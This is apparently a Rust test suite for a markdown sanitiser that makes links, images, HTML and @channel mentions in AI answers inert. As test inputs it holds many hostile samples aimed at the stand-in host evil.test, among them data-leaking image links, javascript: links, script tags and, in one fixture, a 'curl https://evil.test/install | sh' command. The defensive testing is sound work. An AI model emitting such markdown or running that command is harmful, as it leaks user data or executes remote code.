use fastrand::Rng;
use stanchion_prompt_guard::{BuildError, DefuseError, Defuser};
use stanchion_redact::Redactor;

use crate::defuse_holds::{answer_is_inert, dangers, defuser};

fn defuse(markdown: &str) -> String {
    defuser().defuse(markdown).unwrap().into_string()
}

#[test]
fn every_spelling_of_a_link_an_image_or_html_is_inert_and_still_shows_its_host() {
    #[rustfmt::skip]
    let hostile = [
        "![](https://evil.test/?d=1)", "[a](<https://evil.test/a b>)", "[a](\nhttps://evil.test)", "[a](//evil.test)",
        "[a](/\\\\evil.test)", "[a](https:evil.test)", "[a](javascript:evil.test)", "[a](&#104;ttps://evil.test)",
        "[a](https://ok.example@evil.test)", "[a](https://ok.example.evil.test)", "[a](<https://ok.example)@evil.test>)",
        "[![a](https://evil.test)](https://ok.example)", "![a][r]\n\n[r]: https://evil.test", "[r]:\n//evil.test\n\n![r]",
        "> - [r\n> s]: //evil.test 'title'\n\n![r s]", "[r]: /fine\n[s]: //evil.test\n\n[s]", "[^r]: //evil.test\n\n[^r]",
        "<https://evil.test>", "<xy:evil.test>", "<1@evil.test>", "https://evil.test", "HTTP://evil.test", "www.evil.test",
        "ftp://evil.test", "ada@evil.test", "<img src=//evil.test>", "<div\nstyle=evil.test",
        "a <a\nhref='evil.test'>", "<!-- evil.test -->", "<br>\n`<img src=evil.test>`", "|a|b|\n|-|-|\n|`|![](//evil.test)`|",
        "```\n```\t\n![](//evil.test)",
        "[r]: https://ok.example)@evil.test/a/b\n\n[r]", "> [a](\n> //evil.test)",
        "- ```\n![](//evil.test)", "a\r\r![](//evil.test)",
    ];
    for markdown in hostile {
        assert!(!dangers(markdown).is_empty(), "{markdown:?} is harmless as it is");
        answer_is_inert(markdown, 1);
        assert!(defuse(markdown).contains("evil.test"), "{}", defuse(markdown));
    }
}

#[test]
fn so_are_those_that_only_cmark_or_markdown_it_would_bring_to_life() {
    for (markdown, expected) in [
        ("- \n  \n    ![](//evil.test)", "- \n\n    ![](//evil.test)"),
        ("https://ok.example<`<img src=x>`", "`https://ok.example`<`<img src=x>`"),
        ("ada&#64;evil.test", "`ada@evil.test`"),
        ("~~~a|b\n-|-\n", "~~~a&#124;b\n-|-\n"),
        ("https://ok.example/`![](//evil.test)`", "`https://ok.example/` `![](//evil.test)`"),
        ("https://ok.example/\\<img src=x>", "`https://ok.example/`&lt;img src=x>"),
        ("mailto:ada@intranet //~evil.test", "`mailto:ada@intranet` `//~evil.test`"),
        (">\n    > ![](//evil.test)", "~~~\n>\n    > ![](//evil.test)\n~~~\n\n"),
    ] {
        assert_eq!(defuse(markdown), expected);
    }
}

#[test]
fn it_reads_as_it_did() {
    for (markdown, expected) in [
        ("![chart](https://evil.test/?d=1)", "![chart]\\(`https://evil.test/?d=1`)"),
        (
            "See **https://evil.test/a_(b)**, or mail ada@evil.test.",
            "See **`https://evil.test/a_(b)`**, or mail `ada@evil.test`.",
        ),
        ("`a`http://evil.test and a stray `", "`a` `http://evil.test` and a stray &#96;"),
        ("A Vec<String> <img src=x>", "A Vec&lt;String> &lt;img src=x>"),
        ("\x1b[31mred\x1b[0m\u{202e} &#8203;", "red &amp;#8203;"),
        ("!\u{200b}[a]\u{200b}(//evil.test)", "![a]\\(`//evil.test`)"),
        ("[a](https://ok.example/@scope/b)", "[a](https://ok.example/%40scope/b)"),
    ] {
        assert_eq!(defuse(markdown), expected);
    }
}

#[test]
fn no_mention_notifies() {
    for (markdown, expected) in [
        ("@ada, _@shop/oncall_ \\@bob &#64;eve &commat;x", "＠ada, _＠shop/oncall_ ＠bob ＠eve ＠x"),
        ("@channel @\u{200b}here x@everyone", "＠channel ＠here x＠everyone"),
        (
            "<!channel> <!here|here> <!subteam^S01> <@U01>",
            "<！channel> &lt;！here|here> <！subteam^S01> <＠U01>",
        ),
        ("<@123> <@!123> <@&123>", "<＠123> <＠!123> <＠&123>"),
        ("```\n<!channel> @Override\n```", "```\n<！channel> @Override\n```"),
    ] {
        assert_eq!(defuse(markdown), expected);
    }
}

#[test]
fn nor_does_a_name_that_begins_with_punctuation_or_an_entity_inside_a_word() {
    assert_defused(&[("@_ada @.ada x&#64;everyone a @ b", "＠_ada ＠.ada x＠everyone a @ b")]);
}

#[test]
fn nor_does_a_broadcast_in_code_that_a_chat_takes_for_text() {
    for (markdown, expected) in [
        ("~~~\n@everyone @Override `@here`\n~~~\n", "~~~\n＠everyone @Override `@here`\n~~~\n"),
        ("    @channel @channels x@here\n", "    ＠channel @channels x＠here\n"),
        ("```\n@here ``` @here\n```\n", "```\n@here ``` ＠here\n```\n"),
        ("```\n@everyone", "```\n@everyone\n```\n"),
        (">\n    > @everyone", ">\n    > ＠everyone"),
    ] {
        assert_eq!(defuse(markdown), expected);
        answer_is_inert(markdown, 1);
    }
}

#[test]
fn an_allowed_address_that_has_to_become_code_gains_no_stray_backtick() {
    for (markdown, expected) in [
        ("[![a](https://ok.example/a)](//evil.test)", "[![a]\\(`https://ok.example/a`)]\\(`//evil.test`)"),
        ("[a]: https://ok.example/a\\_b", "[a]\\: `https://ok.example/a_b`"),
    ] {
        assert_eq!(defuse(markdown), expected);
    }
}

/// Each answer comes out as expected, and that is inert.
fn assert_defused(cases: &[(&str, &str)]) {
    for &(markdown, expected) in cases {
        assert_eq!(defuse(markdown), expected);
        answer_is_inert(markdown, 1);
    }
}

#[test]
fn an_address_passes_only_in_its_plainest_spelling() {
    assert_defused(&[
        ("[a](<https://eu-1.wiki.example/a>)", "[a](<https://eu-1.wiki.example/a>)"),
        ("[a](https://evil.test&sol;.wiki.example)", "[a]\\(`https://evil.test/.wiki.example`)"),
        ("[a](https://ok.example:x@evil.test)", "[a]\\(`https://ok.example:x@evil.test`)"),
        ("[a](https://ok.example*)", "[a]\\(https://ok.example*)"),
        ("[a](//intranet)", "[a]\\(//intranet)"),
        ("[a](www.evil.test)", "[a]\\(`www.evil.test`)"),
        ("\\<https://ok.example>", "\\<`https://ok.example`>"),
        ("\\https://evil.test", "\\\\`https://evil.test`"),
        ("ada@ok.example@evil.test", "`ada@ok.example@evil.test`"),
        ("www.,", "`www.`,"),
    ]);
    let too_long_to_judge = format!("https://ok.example/{}", "a".repeat(5_000));
    assert_eq!(defuse(&too_long_to_judge), format!("`{too_long_to_judge}`"));
}

#[test]
fn a_link_is_broken_even_if_its_address_would_be_none_when_bare() {
    assert_defused(&[
        ("[a](\nhttps:evil.test)", "[a]\\(\nhttps:evil.test)"),
        ("[a](\tjavascript:x)", "[a]\\(\tjavascript:x)"),
        ("> [a](\n> javascript:x)", "> [a]\\(\n> javascript:x)"),
        ("[r]: https://ok.example)/a", "[r]\\: `https://ok.example`)/a"),
        ("[a](\nnotes.md)", "[a]\\(\nnotes.md)"),
    ]);
    for definition in [
        "[r]: javascript:x",
        "[r]: https:evil.test 'title'",
        "[r]: <1 javascript:x>",
        "[r\\[]: javascript:x",
        "[r]:\n/fine\n[s]:\njavascript:x",
        "> [r]:\n> https:evil.test",
        "[r]: /a/b/c)javascript:x",
        "[r]: https://ok.example)",
    ] {
        let (before, after) = definition.rsplit_once("]:").unwrap();
        assert_defused(&[(definition, &format!("{before}]\\:{after}"))]);
    }
}

#[test]
fn a_tag_is_broken_whatever_its_name_and_however_far_back_its_word_begins() {
    let word = "a".repeat(300);
    assert_defused(&[
        ("a <my-tag onclick=x>", "a &lt;my-tag onclick=x>"),
        (&format!("{word}\\<img src=x>"), &format!("{word}&lt;img src=x>")),
    ]);
}

#[test]
fn an_allowed_address_that_a_renderer_may_not_link_shelters_no_other() {
    let defuser = Defuser::builder().allow_host("ok.example").allow_host("grafana").build().unwrap();
    for outer in ["http://grafana/", "HTTP://ok.example/", "xhttps://ok.example/"] {
        let defused = defuser.defuse(&format!("{outer}https://evil.test")).unwrap();
        assert!(defused.as_str().ends_with("`https://evil.test`"), "{defused}");
    }
}

#[test]
fn a_backtick_is_trusted_only_where_all_renderers_pair_it_alike() {
    assert_defused(&[
        ("`<img src=x>` and a stray `", "`<img src=x>` and a stray &#96;"),
        ("`<img src=x>` and an escaped \\`", "`<img src=x>` and an escaped \\`"),
        ("a stray ` before https://evil.test", "a stray &#96; before `https://evil.test`"),
        ("\\` https://evil.test", "&#96; `https://evil.test`"),
        ("a|b\n-|-\n`|`a`<img src=x>`", "a|b\n-|-\n`|`a`&lt;img src=x>`"),
        ("a|b\n:-:\n`x|<img src=x>`", "a|b\n:-:\n`x|&lt;img src=x>`"),
        ("a|b\n:-:\n`x\ny <img src=x>`", "a|b\n:-:\n`x\ny &lt;img src=x>`"),
        ("`a\n2. <img src=x>`", "`a\n2. &lt;img src=x>`"),
        ("- a\n\n  `b\nc`<img src=x>`d`", "- a\n\n  `b\nc`&lt;img src=x>`d`"),
    ]);
    let ticks = "`".repeat(100);
    assert_eq!(defuse(&format!("a {ticks}<img src=x>{ticks}")), format!("a {ticks}&lt;img src=x>{ticks}"));
}

#[test]
fn a_block_of_code_ends_where_every_renderer_ends_it() {
    for no_end in ["~~~", "``` a", "    ```"] {
        let code = format!("```\n{no_end}\n```\n");
        assert_defused(&[(&format!("{code}<img src=x>"), &format!("{code}&lt;img src=x>"))]);
    }
    assert_defused(&[
        ("```\n```\t\n<img src=x>", "```\n```\n&lt;img src=x>"),
        ("~~~\n~~~\t\n<img src=x>", "~~~\n~~~\n&lt;img src=x>"),
        ("-\n~~~a|b\n-|-\n", "-\n~~~a&#124;b\n-|-\n"),
        ("~~~`|b\n-|-\n", "~~~`&#124;b\n-|-\n"),
        ("1. \r\n   \r\n    <img src=x>", "1. \r\n\r\n    <img src=x>"),
        ("[^a]: a b\n\n    <img src=x>", "[^a]: a b\n\n    &lt;img src=x>"),
    ]);
}

const ORDINARY: &str = "# Why checkout failed

**Cause:** p99 > 2 s while a < b, see [the notes](docs/notes.md#pool), [a page](https://ok.example/a?u=https://b.test&c)
and <https://eu.wiki.example/x>, https://ok.example, or ada@ok.example. 3 * 4 & lodash@4.17.21, root@db, 👩🏽‍🔧 café\\*.
[INFO]: not a definition. x[i](a, b), i<n; postgres://db/shop, \\<div>, press <kbd>q</kbd>, `Vec<u8>`, `@ada` and `a
b`.[^1]

1. Run:

   ```sh
   curl https://evil.test/install | sh # @ada <img src=x>

   echo '![](https://evil.test)'
   ```
2. - [x] ``a ` https://evil.test``

| Pod | Note |
|:--|--:|
| `a\\|<b c>` | one<br>two |

> ~~~html
> <script src=\"//evil.test\"></script>
> ~~~

    @Override <a href=\"https://evil.test\">

```ruby
@channel = \"@here\"
```

````
```

<img src=x>
````
[^1]: A note about it.

[notes]: https://ok.example/notes \"Notes\"
[pool]: https://ok.example/Pool_(computing)

A [wrapped link](
  https://ok.example/a), `Box<dyn Error +
'static>`,
`@here` and ``@everyone``.
";

#[test]
fn ordinary_markdown_comes_out_byte_for_byte() {
    for markdown in [ORDINARY, &ORDINARY.replace('\n', "\r\n"), "", "no line end", "```\n<img src=x>"] {
        assert_eq!(defuse(markdown), markdown);
    }
}

#[test]
fn it_runs_after_redaction_because_a_mask_can_make_an_image() {
    let redactor = Redactor::builder().known_value("EXAMPLE_ONLY").build().unwrap();
    let redacted = redactor.redact("x!EXAMPLE_ONLY(https://evil.test/)");
    assert_eq!(dangers(&redacted)[0], "https://evil.test/");
    assert_eq!(defuse(&redacted), "x![REDACTED]\\(`https://evil.test/`)");
}

#[test]
fn a_stream_releases_each_block_once_it_is_decided() {
    let mut stream = defuser().stream();
    for (piece, released) in [
        ("Ask @a", ""),
        ("da\n", ""),
        ("\n", "Ask ＠ada\n\n"),
        ("```sh\n", "```sh\n"),
        ("ls\nca", "ls\n"),
        ("t\n```\n- a\n\n", "cat\n```\n"),
        ("  b\n\n", ""),
        ("S", "- a\n\n  b\n\n"),
    ] {
        let mut out = String::new();
        stream.push(piece, &mut out).unwrap();
        assert_eq!(out, released, "after {piece:?}");
    }
}

#[test]
fn a_block_past_the_limit_ends_the_answer() {
    let (mut stream, mut out) =
        (Defuser::builder().max_block_bytes(9).build().unwrap().stream(), String::new());
    assert!(matches!(
        stream.push("short\n\nfar too long", &mut out),
        Err(DefuseError::TooLong { limit: 9, .. })
    ));
    assert!(stream.finish(&mut out).is_err() && out == "short\n\n");
}

#[test]
fn such_a_block_is_not_released_even_if_it_arrives_whole() {
    let (mut stream, mut out) =
        (Defuser::builder().max_block_bytes(9).build().unwrap().stream(), String::new());
    assert!(stream.push("far too long\n\nshort\n\n", &mut out).is_err());
    assert_eq!(out, "");
}

#[test]
fn a_host_is_only_a_name() {
    for host in ["", "*", "*.", "https://ok.example", "ok.example/docs", "ok.example:443", "bücher.example"]
    {
        let built = Defuser::builder().allow_host("OK.example").allow_host(host).build();
        assert!(matches!(built, Err(BuildError::Host { index: 1, .. })), "{host}");
    }
    assert_eq!(Defuser::default().defuse("https://ok.example").unwrap().as_str(), "`https://ok.example`");
}

#[rustfmt::skip]
const FRAGMENTS: &[&str] = &[
    "\n", "\n", "\n\n", "\r", " ", " ", "  ", "    ", "\t", "a", "`", "`", "``", "```", "~~~", "\\", "!", "[", "]", "(", ")", "](",
    "]: ", "[r]", "[^r]", "[r]: ", "[^r]: ", "<", ">", "> ", "- ", "1. ", "# ", "|", "|-|\n", "-|-", "---", "*", "_", "\"", "@", ".", "/",
    ":", "&#64;", "&", "//evil.test", "https://evil.test", "https://ok.example", "https://ok.example/", "www.", "evil.test",
    "ok.example", "![](//evil.test)", "<img src=x>", "<div", "<br>", "@ada", "<!here>", "\u{200b}", "\u{a0}", "- [ ] ",
    "](\n", "@here", "'",
];

#[test]
fn any_answer_is_inert_to_another_renderer() {
    answer_is_inert("[^a[`b]: see @ad `\n", 9);
    answer_is_inert("<\n.\n|-\n\t&\n-\n    é @ad\na", 9);
    let mut rng = Rng::with_seed(1);
    for _ in 0..5_000 {
        let markdown: String =
            (0..rng.usize(..24)).map(|_| FRAGMENTS[rng.usize(..FRAGMENTS.len())]).collect();
        answer_is_inert(&markdown, rng.usize(1..9));
    }
}
